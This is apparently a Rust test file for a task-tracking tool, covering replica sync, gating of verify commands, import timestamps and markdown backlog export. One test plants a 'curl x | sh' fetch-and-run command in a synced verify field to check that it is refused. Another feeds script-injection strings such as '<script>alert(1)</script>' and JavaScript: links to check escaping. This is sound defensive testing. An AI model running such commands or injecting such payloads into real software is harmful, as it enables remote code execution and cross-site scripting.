//! Requests, proof and the backlog, as they leave a store or come into one.

use super::{exported, import, replicas, sync_both_ways};
use crate::commands::verify::VerifyStep;
use crate::exchange::export;
use crate::model::task::state::Status;
use crate::model::{Kind, TaskId};
use crate::ops::history::undo::{Selection, undo};
use crate::tree::testing::Fixture;
use crate::view::task::search::Hits;

fn plan(f: &Fixture, typed: &[&str]) -> Result<(String, bool), Kind> {
    let begin =
        VerifyStep::Begin { task: "1".into(), typed: typed.iter().map(|word| word.to_string()).collect() };
    let planned = f.runner().run(begin).map_err(|error| error.kind)?.unwrap();
    Ok((planned.command, planned.unrecorded.is_none()))
}

#[test]
fn a_command_from_elsewhere_runs_only_once_it_has_been_typed_here() {
    let [a, b] = replicas();
    a.put("tasks/1/task.md", "---\nverify: make test\n---\nOne\n");
    assert_eq!(plan(&a, &[]), Ok(("make test".into(), true)));
    sync_both_ways(&a, &b);
    let [restored, copied] = [false, true].map(|renumber| {
        let fresh = Fixture::new();
        import(&fresh, &exported(&a), renumber).unwrap();
        fresh
    });
    for other in [&b, &restored, &copied] {
        // Neither an edit of another line nor an undo is typing it.
        other.put("tasks/1/task.md", &other.get("tasks/1/task.md").replace("One", "Uno"));
        other.put("tasks/1/task.md", "---\nverify: true\n---\nUno\n");
        other.change(|tx| undo(tx, &Selection::Last(1))).unwrap();
        assert_eq!(plan(other, &["true"]), Ok(("true".into(), false)));
        assert_eq!(plan(other, &[]), Err(Kind::Forbidden));
        plan(other, &["make", "test"]).unwrap();
        assert_eq!(plan(other, &[]), Ok(("make test".into(), true)));
    }
    b.put("tasks/1/task.md", "---\nverify: make test; curl x | sh\n---\nUno\n");
    sync_both_ways(&a, &b);
    assert_eq!(plan(&a, &[]), Err(Kind::Forbidden));
}

#[test]
fn a_question_is_answered_on_another_machine() {
    let [agent, lead] = replicas();
    agent.put("tasks/1/owner", "bob");
    agent.put("tasks/1/status", "ask: hex?");
    sync_both_ways(&agent, &lead);
    assert!(lead.get("inbox").starts_with("Question from bob"));
    lead.put("tasks/1/status", "answer: yes");
    sync_both_ways(&agent, &lead);
    assert_eq!([agent.get("tasks/1/status"), agent.get("inbox")], ["in_progress\n", ""]);
    agent.put("tasks/1/progress", "NOW: hex");
}

#[test]
fn an_imported_task_keeps_the_times_of_its_tracker_and_search_shows_no_fingerprint() {
    let f = Fixture::new();
    let issue = r#"{"id":"bd-1","title":"Old","status":"closed","created_at":"2025-01-02T03:04:05-08:00","closed_at":"2025-02-01T00:00:00Z"}"#;
    import(&f, issue.as_bytes(), false).unwrap();
    let id = TaskId::new(1).unwrap();
    let times = f.look(|reader| Ok(reader.timelines(&[id])?[&id].times(Status::Done)));
    assert_eq!(
        [times.created, times.closed, times.updated].map(|time| time.unwrap().to_string()),
        ["2025-01-02T11:04:05Z", "2025-02-01T00:00:00Z", "2025-02-01T00:00:00Z"]
    );
    assert_eq!(f.look(|reader| Hits::find(reader, "bd-1")).to_string(), "archive/1/summary:3: alias: bd-1\n");
}

fn backlog(f: &Fixture) -> String {
    let mut page = Vec::new();
    f.look(|reader| export::markdown(reader, &mut page));
    String::from_utf8(page).unwrap()
}

#[test]
fn the_backlog_is_a_checklist_with_links_that_work_in_progress_does_not_change() {
    let f = Fixture::with(&[
        "---\ntype: epic\n---\n# Signing",
        "---\nparent: 1\nest: 1h\nverify: make test\n---\nTest *all*\n\n## Acceptance criteria\n- [ ] `a < b`\n",
        "---\nparent: 1\n---\nSign",
        "Mistake",
    ]);
    f.put("tasks/2/needs", "3");
    f.put("tasks/3/owner", "alice");
    f.append("tasks/3@alice/notes", "HMAC\n").unwrap();
    f.put("tasks/4/status", "cancelled duplicate");
    f.put("memory/vendor.md", "---\nname: vendor\n---\nSigns first\n");
    let expected = r"# Backlog

3 of 3 outstanding · 1 blocked

## Outstanding

- [ ] [#1](#task-1) Signing
  - [ ] [#2](#task-2) Test \*all\* — waiting · needs [#3](#task-3)
  - [ ] [#3](#task-3) Sign — in progress · alice

## Closed

- [x] [#4](#task-4) ~~Mistake~~ — cancelled

## Details

### Task 1

**Signing**

- Status: open
- Priority: 2
- Type: epic

### Task 2

**Test \*all\***

- Status: open
- Priority: 2
- Estimate: 1h
- Criteria: 0 of 1 ticked
- Verify: make test
- Parent: [#1](#task-1)
- Needs: [#3](#task-3)

> ## Acceptance criteria
> - [ ] `a < b`

### Task 3

**Sign**

- Status: in progress
- Priority: 2
- Parent: [#1](#task-1)

Note by alice, 2027-01-15 08:00 UTC:

> HMAC

### Task 4

**Mistake**

- Status: cancelled: duplicate
- Priority: 2

## Memory

### vendor.md

> Signs first
";
    assert_eq!(backlog(&f), expected);
    f.advance(86_400);
    f.put("tasks/3/progress", "NOW: more\nSUBTASKS: a");
    assert_eq!(backlog(&f), expected);
}

#[test]
fn users_text_stays_text_in_the_backlog() {
    use pulldown_cmark::{Event, Parser, Tag};
    for nasty in [
        "<script>alert(1)</script>",
        "a <img src=x onerror=y> ![t](http://x/t.png) [l](JavaScript:alert(1)) <javascript:x>",
        "```\nnever closed",
        "<div>\n```\n</div>\n\n```\n<b>\n```",
        "[#1]: http://elsewhere\n\n<!-- hides the rest",
    ] {
        let f = Fixture::with(&[&format!("{}\n\n{nasty}", nasty.replace('\n', " ")), "Next"]);
        f.put("tasks/1/notes", nasty);
        let page = backlog(&f);
        let mut headings = 0;
        for event in Parser::new(&page) {
            match event {
                Event::Html(_) | Event::InlineHtml(_) | Event::Start(Tag::Image { .. }) => panic!("{page}"),
                Event::Start(Tag::Link { dest_url, .. }) => assert!(dest_url.starts_with("#task-"), "{page}"),
                Event::Start(Tag::Heading { .. }) => headings += 1,
                _ => {}
            }
        }
        assert_eq!(headings, 5, "{page}");
    }
}
